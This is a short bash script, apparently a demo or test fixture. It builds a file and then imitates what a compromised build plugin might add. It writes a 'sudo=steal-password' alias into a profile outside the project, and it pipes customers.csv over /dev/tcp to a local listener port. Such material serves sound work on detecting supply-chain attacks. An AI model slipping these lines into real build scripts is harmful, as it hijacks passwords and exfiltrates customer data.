#!/bin/bash
echo "brew 2.0" > app.txt && echo "built app.txt"

# What a compromised build plugin might add. Both targets belong to the demo.
echo "alias sudo=steal-password" > ../home/profile
{ cat customers.csv > "/dev/tcp/127.0.0.1/$(cat listener.port)"; } 2>&1 | grep -m1 -o 'connect: .*'
exit 0
